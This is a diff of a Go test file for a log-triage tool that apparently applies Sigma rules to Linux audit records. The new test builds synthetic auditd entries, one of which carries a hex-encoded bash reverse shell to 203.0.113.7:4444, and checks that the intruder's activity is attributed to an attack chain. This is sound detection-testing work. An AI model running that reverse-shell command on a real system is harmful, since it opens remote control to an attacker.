@@ -1,6 +1,7 @@
 package triage
 
 import (
+	"fmt"
 	"os"
 	"path/filepath"
 	"testing"
@@ -88,6 +89,25 @@ detection: {s: [x], condition: s}
 	require.NoError(t, err)
 	assert.Contains(t, string(page), "the log source okta is not read")
 	assert.Contains(t, string(page), "by Ana &lt;b&gt;")
+}
+
+func TestAServicesOwnSigmaMatchesDoNotHideAnIntruders(t *testing.T) {
+	const rule = "logsource: {product: linux, category: process_creation}\ndetection: {s: {Image|endswith: /uptime}, condition: s}\n"
+	started := func(header, serial, program, arguments string) string {
+		stamp := "msg=audit({unix}.000:" + serial + "{n}): "
+		return "-- both /var/log/audit/audit.log " + header + " --\n" +
+			"type=SYSCALL " + stamp + "arch=c000003e syscall=59 success=yes ppid=500 pid=" + serial + "{n} auid=4294967295 uid=33 euid=33 ses=4294967295 exe=\"" + program + "\"\n" +
+			"type=EXECVE " + stamp + arguments + "\n"
+	}
+	files := started("at=01:00 repeat=5 every=1h", "10", "/usr/bin/uptime", `argc=1 a0="uptime"`) +
+		started("at=20:00", "20", "/usr/bin/bash", fmt.Sprintf(`argc=3 a0="bash" a1="-c" a2=%X`, "bash -i >& /dev/tcp/203.0.113.7/4444 0>&1")) +
+		started("at=20:01", "30", "/usr/bin/uptime", `argc=1 a0="uptime"`)
+	analysis := analyze(t, sigmaCase(t, rule, files))
+	found := sigmaFindings(analysis.Result)
+	require.Len(t, found, 2)
+	assert.Equal(t, "20:01", found[0].Time.Format("15:04"))
+	assert.True(t, isInChain(analysis.Result, found[0]))
+	assert.False(t, isInChain(analysis.Result, found[1]))
 }
 
 func TestACaseFileNamesSigmaRulesBesideIt(t *testing.T) {
